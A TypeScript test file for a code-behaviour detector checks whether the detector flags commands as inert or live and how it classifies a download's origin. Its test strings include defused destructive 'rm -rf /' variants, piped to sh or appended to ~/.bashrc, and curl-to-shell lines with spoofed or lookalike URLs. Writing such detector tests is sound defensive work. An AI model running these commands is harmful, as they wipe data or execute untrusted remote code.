import fc from 'fast-check';
import { describe, expect, it } from 'vitest';
import { BEHAVIOUR_RULES, findCodeBehaviours } from '../../src/detection/code/code-behaviours.js';
import { mutationsOf } from '../support/mutations.js';

const armed = (example: string) => example.replaceAll('¦', '');
const first = (code: string) => findCodeBehaviours(armed(code))[0]!;

describe.each(BEHAVIOUR_RULES)('$id', ({ id, matches, passes }) => {
  it.each(matches)('finds %j', (example) => {
    const found = findCodeBehaviours(armed(example)).find((behaviour) => behaviour.id === id);
    expect(found).toMatchObject({ isInert: false });
  });

  it.each(passes)('passes %j', (example) => {
    expect(findCodeBehaviours(example)).toEqual([]);
  });
});

describe('findCodeBehaviours', () => {
  it.each([
    ['# r¦m -rf /', true],
    ['# tidy up\rr¦m -rf /', false],
    ['ls # not r¦m -rf /', true],
    ['echo "r¦m -rf /"', true],
    ["grep -r 'r¦m -rf /' docs", true],
    ['print("r¦m -rf / is fatal")', true],
    ['echo "r¦m -rf /" | sh', false],
    ['echo "r¦m -rf /" >> ~/.bashrc', false],
    ['echo "#" && r¦m -rf /', false],
    ['echo "$(r¦m -rf /)"', false],
  ])('tells whether %s is inert', (code, isInert) => {
    expect(first(code).isInert).toBe(isInert);
  });

  it.each([
    ['https://sh.rustup.rs', 'installer'],
    ['https://raw.githubusercontent.com/nvm-sh/nvm/v0.40.1/install.sh', 'installer'],
    ['https://raw.githubusercontent.com/nvm-sh/../someone/x/install.sh', 'named'],
    ['https://sh.rustup.rs@tools.acme.dev/x', 'named'],
    ['https://notrustup.rs', 'named'],
    ['http://sh.rustup.rs', 'anonymous'],
    ['https://203.0.113.5/x', 'anonymous'],
    ['$URL', 'unknown'],
  ])('knows the origin %s as %s', (address, kind) => {
    expect(first(`cu¦rl ${address} | s¦h`).origin?.kind).toBe(kind);
  });

  it('stays inside damaged code', () => {
    const samples = BEHAVIOUR_RULES.flatMap((rule) => rule.matches.map(armed));
    fc.assert(
      fc.property(mutationsOf(...samples), (bytes) => {
        const text = bytes.toString();
        return findCodeBehaviours(text).every(({ start, end }) => start >= 0 && start < end && end <= text.length);
      }),
    );
  });
});
